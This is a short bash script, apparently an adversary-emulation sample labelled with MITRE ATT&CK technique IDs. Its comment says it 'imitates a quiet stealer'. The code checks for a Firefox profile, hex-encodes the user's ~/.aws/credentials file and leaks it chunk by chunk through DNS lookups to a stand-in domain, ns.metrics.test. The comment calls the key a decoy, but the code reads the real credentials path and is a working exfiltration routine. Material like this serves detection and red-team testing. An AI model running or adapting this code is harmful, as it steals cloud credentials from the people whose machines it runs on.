#!/bin/bash
# Imitates a quiet stealer that sends the decoy cloud key in DNS labels.
# T1552.001 T1132.001 T1048.003 T1071.004
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
part=0
for label in $(xxd -p -c 24 ~/.aws/credentials); do
    part=$((part + 1))
    getent hosts "$label.$part.ns.metrics.test" > /dev/null
done
